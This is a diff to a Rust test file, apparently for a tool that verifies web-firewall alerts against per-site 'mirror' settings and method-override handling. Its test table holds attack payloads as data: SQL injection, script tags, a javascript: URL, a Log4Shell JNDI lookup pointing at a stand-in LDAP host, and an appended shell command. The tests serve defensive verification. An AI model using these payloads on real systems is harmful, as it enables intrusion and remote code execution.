@@ -79,7 +79,74 @@ fn elsewhere_it_changes_nothing() {
     ];
     let without = Installation::embedded().verify(&alerts);
     assert!(without.iter().all(|found| found["verdict"] == REPRODUCED));
-    assert_eq!(mirrored(Installation::embedded()).verify(&alerts), without);
+    let mut with = mirrored(Installation::embedded()).verify(&alerts);
+    let why = with[0]
+        .as_object_mut()
+        .unwrap()
+        .remove("mirror_not_applied");
+    assert!(
+        why.unwrap()
+            .as_str()
+            .unwrap()
+            .starts_with("No route has this path")
+    );
+    assert_eq!(with, without);
+}
+
+#[test]
+fn a_draft_from_a_log_can_be_filled_in_to_fit_an_editor() {
+    let saving = |name: &str, value: &str, class: &str| {
+        let mut alert = alert("blog.example.com", "/posts/7", name, value);
+        alert["rule"]["class"] = json!(class);
+        let headers = alert["request"]["headers"].as_array_mut().unwrap();
+        headers.push(json!(["X-HTTP-Method-Override", "PUT"]));
+        alert
+    };
+    let table = [
+        (saving("title", "x' OR '1'='1", "sqli"), CLEARED),
+        (saving("title", "<script>go()</script>", "sqli"), REPRODUCED),
+        (saving("text", "<script>go()</script>; id", "xss"), CLEARED),
+        (saving("text", "new java.io.File(name)", "java"), CLEARED),
+        (saving("text", "lamp", "ldap"), "NO_APPROVED_FIXTURE"),
+        (
+            saving("text", "${jndi:ldap://a.example/x}", "xss"),
+            "NO_APPROVED_FIXTURE",
+        ),
+        (
+            saving("site", "http://192.168.1.1/", "remote_inclusion"),
+            CLEARED,
+        ),
+        (saving("site", "javascript:alert(1)", "xss"), REPRODUCED),
+    ];
+    let alerts: Vec<_> = table.iter().map(|(alert, _)| alert.clone()).collect();
+    let installation = Installation::embedded();
+    let arguments = ["mirror", "skeleton", "-", "--log", "--name", "blog"];
+    let mut mirror = installation.output(&arguments, json!(alerts).to_string());
+    for (name, sink) in [
+        ("title", "bound_sql"),
+        ("text", "escaped_output"),
+        ("site", "stored_link"),
+    ] {
+        let key = format!(r#""query.{name}" = {{ sink = "#);
+        mirror = mirror.replace(&format!(r#"{key}"unknown""#), &format!(r#"{key}"{sink}""#));
+    }
+    mirror = mirror.replace("\npath =", "\nsettled_labels = ['java']\npath =");
+    std::fs::create_dir_all(installation.path("data/mirrors")).unwrap();
+    std::fs::write(installation.path("data/mirrors/blog.toml"), mirror).unwrap();
+    for ((alert, verdict), found) in table.iter().zip(installation.verify(&alerts)) {
+        assert_eq!(found["verdict"], *verdict, "{alert}");
+    }
+
+    let mut deleting = alerts[0].clone();
+    deleting["request"]["headers"][1][1] = json!("DELETE");
+    let found = installation.verify(&[deleting]).remove(0);
+    assert_eq!(found["verdict"], REPRODUCED);
+    assert!(
+        found["mirror_not_applied"]
+            .as_str()
+            .unwrap()
+            .contains("`method_override`")
+    );
 }
 
 #[test]
